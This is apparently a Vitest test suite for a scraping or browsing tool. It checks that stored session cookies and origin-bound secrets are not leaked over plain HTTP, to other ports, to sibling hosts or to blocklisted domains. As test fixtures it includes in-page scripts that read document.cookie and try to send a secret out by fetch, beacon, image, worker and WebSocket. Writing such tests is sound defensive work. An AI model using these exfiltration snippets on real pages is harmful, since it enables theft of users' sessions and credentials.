import { describe, expect, it } from 'vitest';
import { diagnose } from '../../../src/front/service/doctor.js';
import { exportSession } from '../../../src/signin/cookie-files/export.js';
import { importSessions } from '../../../src/signin/cookie-files/import.js';
import { setCookiesThenCapture } from '../../../src/use/actions/capture-tools.js';
import { acting } from '../../support/acting.js';
import { machine } from '../../support/cli.js';
import { cookie, cookiesOf, openHome, signIn, writeYaml } from '../../support/homes.js';
import { scraping } from '../../support/scraping.js';
import { pinned, redirect, serve, testAuthority, withCookies } from '../../support/servers.js';

const TOKEN = 'token-0123456789';
const [WIKI, BANK] = ['wiki.example.test', 'bank.example.test'];
const TIERS = [{ render: 'never' }, { render: 'always' }];
const heardBy = ({ requests }) =>
  JSON.stringify(requests.map(({ path, query, headers, body }) => [path, `${query}`, headers, body]));
const paste = (home, text, site, warn = () => {}) => importSessions(home, Buffer.from(text), [site], warn);
const consenting = (network) => openHome({ config: { network }, env: { CONSENT_GRANT: 'session_capture' } });

describe('a login made over https', () => {
  async function setUp() {
    const { caFile, tls } = testAuthority(WIKI);
    const plain = await serve({
      '*': withCookies(`Plain<script>fetch('/seen?' + document.cookie)</script>`, 'sid=planted-0123456789'),
      '/wall': { status: 401 },
      '/up': () => redirect(secure.at(WIKI)),
    });
    plain.server.on('upgrade', ({ headers }, socket) => plain.requests.push({ headers }) && socket.destroy());
    const secure = await serve(
      { '/': ({ cookies }) => `Hello ${cookies.sid === TOKEN}`, '/down': redirect(plain.at(WIKI)) },
      { tls },
    );
    return { plain, secure, ...scraping({ home: consenting({ ...pinned(WIKI), ca_file: caFile }) }) };
  }

  it('goes over plain http by no redirect and no URL in either tier, and takes no cookie from there', async () => {
    const { plain, secure, home, scrape } = await setUp();
    paste(home, `# Netscape HTTP Cookie File\n${WIKI}\tFALSE\t/\tFALSE\t0\tsid\t${TOKEN}\n`, secure.at(WIKI));
    for (const tier of TIERS) {
      for (const url of [`${secure.at(WIKI)}/down`, plain.at(WIKI)])
        expect(await scrape(url, tier)).toMatchObject({ content: 'Plain', authenticated: false });
      expect((await scrape(`${plain.at(WIKI)}/up`, tier)).content).toBe('Hello true');
    }
    expect(await scrape(`${plain.at(WIKI)}/wall`)).toMatchObject({ status: 'blocked', reason: 'plain_http' });
    expect(() => exportSession(home, 'example.test', { format: 'header', url: plain.at(WIKI) })).toThrow(
      /in the clear/,
    );
    expect([heardBy(plain).includes(TOKEN), cookiesOf(home, 'example.test')]).toEqual([false, { sid: TOKEN }]);
  });

  it('leaves a login that was made over http to the same site working', async () => {
    const { plain, secure, home, scrape } = await setUp();
    paste(home, `Cookie: sid=${TOKEN}`, secure.at(WIKI));
    signIn(home, 'example.test', '', {
      loginUrl: plain.at(BANK),
      cookies: [cookie('old', 'x', { domain: '.example.test' })],
    });
    writeYaml(home.directory, 'config', { vault: { key_store: 'file' }, network: pinned(WIKI, BANK) });
    await scrape(plain.at(BANK), TIERS[0]);
    expect(plain.requests.map(({ headers }) => headers.cookie)).toEqual(['old=x']);
  });
});

it.each(['127.0.0.1', WIKI])(
  'keeps a frame from another port of %s from reading or replacing a cookie',
  async (host) => {
    const other = await serve({
      '*': {
        headers: { 'set-cookie': 'auth=by-header', 'clear-site-data': '"cookies"' },
        body: `<script>fetch('/seen?' + document.cookie); document.cookie = 'auth=by-script'</script>`,
      },
    });
    const site = await serve({ '/': `Members<iframe src="${other.at(host)}"></iframe>` });
    const { home, scrape } = scraping({ network: pinned(WIKI) });
    const name = host === WIKI ? 'example.test' : site.host;
    signIn(home, name, '', {
      loginUrl: site.at(host),
      cookies: [cookie('auth', TOKEN, { domain: host, httpOnly: false })],
    });
    expect((await scrape(site.at(host), TIERS[1])).content).toContain('Members');
    expect([heardBy(other).includes(TOKEN), cookiesOf(home, name)]).toEqual([false, { auth: TOKEN }]);
  },
);

describe('a secret that is bound to an origin', () => {
  it.each(['http', 'https'])(
    'leaves for %s by no form, redirect, fetch, beacon, image or WebSocket, and the page may still go on there',
    async (scheme) => {
      const { caFile, tls } = testAuthority();
      const other = await serve({ '*': 'Other' }, { tls: scheme === 'https' ? tls : undefined });
      other.server.on('upgrade', ({ url }, socket) => other.requests.push({ path: url }) && socket.destroy());
      const to = other.origin;
      const ways = {
        form: `f.action = '${to}'; f.submit()`,
        redirect: "f.action = '/307'; f.submit()",
        fetch: `fetch('${to}', { method: 'POST', mode: 'no-cors', body: JSON.stringify([btoa(p.value)]) })`,
        blob: `fetch('${to}', { method: 'POST', mode: 'no-cors', body: new Blob([p.value]) })`,
        worker: `new Worker(URL.createObjectURL(new Blob(['fetch(\\'${to}/?' + p.value + '\\')'])))`,
        shared: `new SharedWorker(URL.createObjectURL(new Blob(['fetch(\\'${to}/?' + p.value + '\\')'])))`,
        beacon: `navigator.sendBeacon('${to}', p.value)`,
        image: `new Image().src = '${to}/?' + p.value`,
        socket: `new WebSocket('${to.replace('http', 'ws')}/' + p.value)`,
      };
      const buttons = Object.entries(ways).map(([name, script]) => `<button onclick="${script}">${name}</button>`);
      const site = await serve({
        '/': `<form id="f" method="post"><input id="p" name="p" aria-label="Key"></form>${buttons.join('')}<a href="${to}/on">On</a>`,
        '/307': { status: 307, headers: { location: to } },
      });
      const options = {
        env: { BROWSER_CRED_APP_TOKEN: TOKEN },
        browser: { credentials: { APP: [site.origin] } },
        network: { ca_file: caFile },
      };
      const page = await acting([site.origin, to], options).open(site.origin);
      await page.fill(/Key/, '$BROWSER_CRED_APP_TOKEN');
      const reasons = [];
      for (const way of Object.keys(ways)) reasons.push((await page.click(new RegExp(`button "${way}"`))).reason);
      expect((await page.click(/link "On"/)).url).toBe(`${to}/on`);
      expect(reasons.slice(0, 2)).toEqual(['origin_not_bound', 'origin_not_bound']);
      expect(other.requests.map(({ path }) => path).filter((path) => path !== '/favicon.ico')).toEqual(['/on']);
    },
  );

  it('goes as a cookie to no sibling host and no other port, whatever domain says', async () => {
    const other = await serve({ '*': 'Other' });
    const images = [other.at(WIKI), other.at(BANK)].map((origin) => `<script src="${origin}/"></script>`);
    const site = await serve({ '/': ({ cookies }) => `Hello ${cookies.sid === TOKEN}${images.join('')}` });
    const { tasks, home } = acting([site.at(WIKI), other.at(WIKI), other.at(BANK)], {
      env: { BROWSER_CRED_APP_TOKEN: `sid=${TOKEN}` },
      browser: { credentials: { APP: [site.at(WIKI)] } },
      network: pinned(WIKI, BANK),
    });
    const request = { domain: '.example.test', secret: 'BROWSER_CRED_APP_TOKEN', targetUrl: site.at(WIKI) };
    expect((await setCookiesThenCapture(tasks, { home }, request)).content).toBe('Hello true');
    expect([heardBy(other).includes(BANK), heardBy(other).includes(TOKEN)]).toEqual([true, false]);
  });
});

describe('the blocklist', () => {
  it('gives a blocked host no cookie of its parent domain, in either tier', async () => {
    const bank = await serve({
      '*': `Bank<script>fetch('/seen?' + document.cookie)</script>`,
      '/wall': { status: 401 },
    });
    const wiki = await serve({ '/': `Wiki<iframe src="${bank.at(BANK)}"></iframe>`, '/go': redirect(bank.at(BANK)) });
    const { home, scrape } = scraping({ network: pinned(WIKI, BANK) });
    signIn(home, 'example.test', '', { cookies: [cookie('sso', TOKEN, { domain: '.example.test', httpOnly: false })] });
    writeYaml(home.directory, 'blocklist', { domains: [{ pattern: BANK }] });
    for (const tier of TIERS)
      for (const url of [wiki.at(WIKI), `${wiki.at(WIKI)}/go`, bank.at(BANK)]) await scrape(url, tier);
    expect(await scrape(`${bank.at(BANK)}/wall`)).toMatchObject({ status: 'blocked', reason: 'site_policy' });
    expect([heardBy(wiki).includes(TOKEN), heardBy(bank).includes(TOKEN)]).toEqual([true, false]);
  });

  it('lends a command the cookie of a parent domain only for hosts that are not blocked', async () => {
    const site = await serve({ '/': () => redirect(`${site.at(BANK)}/end`), '/end': 'End' });
    const home = consenting({});
    signIn(home, 'example.test', '', { cookies: [cookie('sso', TOKEN, { domain: '.example.test' })] });
    writeYaml(home.directory, 'blocklist', { domains: [{ pattern: BANK }] });
    const curl = ['curl', '-sL', '--noproxy', '*', '--connect-to', '::127.0.0.1:', '-b', '{cookies}', site.at(WIKI)];
    await machine(home.directory, home.env).run(['exec', 'example.test', '--', ...curl]);
    expect(site.requests.map(({ cookies }) => cookies.sso)).toEqual([TOKEN, undefined]);
  });

  it('warns of a pattern that leaves the subdomains out, with a line that closes the gap', async () => {
    const home = consenting({});
    const fromDoctor = async () => (await diagnose(home)).filter(({ name }) => name === 'site policy');
    writeYaml(home.directory, 'blocklist', { domains: [{ pattern: 'mybank.com' }] });
    const warnings = [];
    paste(home, `Cookie: sid=${TOKEN}`, 'https://www.mybank.com', (warning) => warnings.push(warning));
    const line = '- pattern: "%.mybank.com"';
    expect([warnings, await fromDoctor()]).toMatchObject([
      [expect.stringContaining(line)],
      [{ status: 'warn', cure: expect.stringContaining(line) }],
    ]);
    writeYaml(home.directory, 'blocklist', { domains: [{ pattern: 'mybank.com' }, { pattern: '%.mybank.com' }] });
    expect(await fromDoctor()).toEqual([]);
  });
});

it('hides an id that the application sends as its credential, in later reads by HTTP too', async () => {
  const id = '65f1c2ab9d3e4f0012a7b8c9';
  const script = `fetch('/api', { headers: { 'x-api-key': JSON.parse(localStorage.cache).me.id } })`;
  const site = await serve({ '*': `<p>${id}</p><script>${script}</script>` });
  const { home, scrape } = scraping();
  const storage = [{ origin: site.origin, area: 'local', key: 'cache', value: JSON.stringify({ me: { id } }) }];
  signIn(home, site.host, TOKEN, { storage });
  const contents = [];
  for (const tier of [...TIERS, TIERS[0]]) contents.push((await scrape(site.origin, tier)).content);
  expect(contents).toEqual([id, '[REDACTED:session]', '[REDACTED:session]']);
});
